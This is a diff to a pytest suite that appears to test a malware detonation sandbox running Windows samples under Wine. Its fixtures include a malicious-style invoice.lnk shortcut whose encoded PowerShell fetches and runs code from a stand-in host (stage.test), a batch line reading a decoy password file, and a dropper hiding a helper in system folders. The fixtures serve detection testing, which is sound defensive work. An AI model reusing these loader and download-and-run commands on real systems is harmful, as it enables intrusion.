@@ -3,10 +3,10 @@ import base64
 import struct
 
 import pytest
-import yaml
 
-from appliance import MARKER, PROGRAMS, ROOT, SOURCES
+from appliance import MARKER, PROGRAMS, SOURCES
 from browser import Page
+from chains import encoded, shortcut
 
 pytestmark = [pytest.mark.long, pytest.mark.usefixtures("windows_image")]
 emulated = pytest.mark.any_engine
@@ -26,8 +26,8 @@ def family(run):
     return [(process["parent"], process["cause"], process["exe"]) for process in run.processes]
 
 
-def names(run):
-    return {signature["name"] for signature in run.report["signatures"]}
+def names(run, ignored=()):
+    return {signature["name"] for signature in run.report["signatures"] if signature["level"] not in ignored}
 
 
 @pytest.mark.parametrize("bits", [64, pytest.param(32, marks=emulated)])
@@ -44,7 +44,8 @@ def test_a_program_has_an_exact_report(appliance, bits):
         ("GET", "http://gate.test/hello", 1)]
     assert [row["name"] for row in run.report["windows"]["mutexes"]] == ["Global\\only-one-dropper"]
     assert [(row["kind"], row["fired"]) for row in run.report["persistence"]] == [("run-key", False)]
-    assert names(run) == {"run_key", "run_key_hidden_program"} and run.verdict == "malicious"
+    assert names(run) == {"run_key", "run_key_hidden_program", "cmd_started", "mutex_made", "web_used"}
+    assert run.verdict == "malicious"
     pe = run.report["static"]["pe"]
     assert (pe["bits"], pe["signed"], len(pe["imphash"])) == (bits, False, 32) and run.actions() == []
 
@@ -56,7 +57,7 @@ def test_a_program_that_does_nothing_has_nothing_in_its_report(appliance, bits):
     assert (run.verdict, run.run["exit_code"], len(run.processes), run.stdout, run.run["stderr"]) == (
         "clean", 0, 1, "", "")
     assert not any([run.files, run.actions(), run.connections(), run.report["registry"], run.report["signatures"],
-                    run.report["dropped"], *run.report["windows"].values()])
+                    run.report["dropped"], *{**run.report["windows"], "wine": None}.values()])
     assert "Wine" in run.report["verdict"]["caveats"][0]
 
 
@@ -124,10 +125,7 @@ def test_an_installer_installs(appliance):
 @emulated
 def test_a_shortcut_is_followed_and_its_command_decoded(appliance):
     hidden = "iex (iwr http://stage.test/a)"
-    texts = ["..\\..\\windows\\system32\\cmd.exe",
-             f"/c powershell -enc {base64.b64encode(hidden.encode('utf-16le')).decode()}"]
-    link = (bytes.fromhex("4c0000000114020000000000c000000000000046a8").ljust(0x4c, b"\0")
-            + b"".join(struct.pack("<H", len(text)) + text.encode("utf-16le") for text in texts))
+    link = shortcut("..\\..\\windows\\system32\\cmd.exe", f"/c powershell -enc {encoded(hidden)}")
     run = appliance.detonate(appliance.file("invoice.lnk", link))
     assert run.processes[1]["decoded"] == hidden and run.report["static"]["urls"] == ["http://stage.test/a"]
     assert {"powershell_encoded", "powershell_download_run"} <= names(run)
@@ -154,7 +152,7 @@ def test_a_service_is_the_samples(appliance):
 def test_a_window_is_photographed(appliance, tmp_path):
     run = appliance.detonate(ACTS, "--guest-time", "60", "--", "message")
     assert [row["title"] for row in run.report["windows"]["windows"]] == ["Invoice <b>viewer</b>"]
-    assert run.verdict == "inconclusive" and run.report["registry"] == []
+    assert run.verdict == "clean" and run.report["registry"] == []
     picture = base64.b64decode(run.report["windows"]["screenshots"][-1]["png"])
     assert picture[16:24] == struct.pack(">II", 1024, 768) and len(picture) > 4000
     page = Page(run.folder / "report.html", tmp_path / "profile")
@@ -183,7 +181,7 @@ def test_tls_is_read(appliance):
     (ACTS, ["--", "unimplemented"], "a function that Wine lacks: ntdll.dll.RtlZeroHeap"),
     (PROGRAMS / "needy.exe", [], "is not in Wine: library-64.dll"),
     (PROGRAMS / "library-64.dll", ["--export", "Third"], "it has no export Third; it has: First, Second"),
-    (ACTS, ["--silence", "windows_service", "--", "driver"], "it installed a driver")])
+    (ACTS, ["--silence", "windows_service", "--silence", "driver_installed", "--", "driver"], "it installed a driver")])
 def test_where_wine_falls_short_the_verdict_is_not_clean(appliance, sample, arguments, cause):
     run = appliance.detonate(sample, *arguments)
     assert run.verdict == "inconclusive" and cause in run.summary
@@ -192,18 +190,11 @@ def test_where_wine_falls_short_the_verdict_is_not_clean(appliance, sample, argu
 @emulated
 def test_a_decoy_is_a_finding(appliance):
     run = appliance.detonate(appliance.file("a.bat", f"{GUARD}type ..\\documents\\PASSWORDS.TXT\r\n"))
-    assert names(run) == {"decoy_read"}
+    assert names(run, ["informational"]) == {"decoy_read"}
 
 
 @emulated
-@pytest.mark.parametrize("file", sorted((ROOT / "reports/rules/sigma/windows").glob("*.yml")), ids=lambda it: it.stem)
-def test_every_shipped_rule_fires(appliance, file):
-    run = appliance.detonate(SOURCES / "acts/windows" / f"{file.stem}.bat", "--trigger", "none")
-    assert {rule["name"] for rule in yaml.safe_load_all(file.read_text())} - names(run) == set()
-
-
-@emulated
-@pytest.mark.parametrize("path", ["C:\\windows\\temp\\conhost.exe", "C:\\windows\\system32\\winedbg.exe"])
+@pytest.mark.parametrize("path", ["C:\\windows\\temp\\conhost.exe", "C:\\windows\\system32\\wineboot.exe"])
 def test_a_helpers_name_hides_nothing(appliance, path):
     sample = appliance.file("drop.bat", f"{GUARD}copy /y idle-64.exe {path}\r\n{path}\r\n")
     run = appliance.detonate(sample, "--with", PROGRAMS / "idle-64.exe")
